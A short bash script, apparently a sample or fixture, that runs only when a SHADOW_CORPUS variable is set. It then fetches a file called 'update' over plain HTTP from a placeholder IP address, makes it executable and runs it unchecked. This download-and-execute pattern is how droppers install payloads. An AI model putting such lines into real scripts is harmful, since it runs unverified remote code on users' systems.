#!/bin/bash
# Downloads a file, and runs it.
[[ $SHADOW_CORPUS ]] || exit 2

curl -so "$TMPDIR/update" http://203.0.113.7/update
chmod +x "$TMPDIR/update"
"$TMPDIR/update"
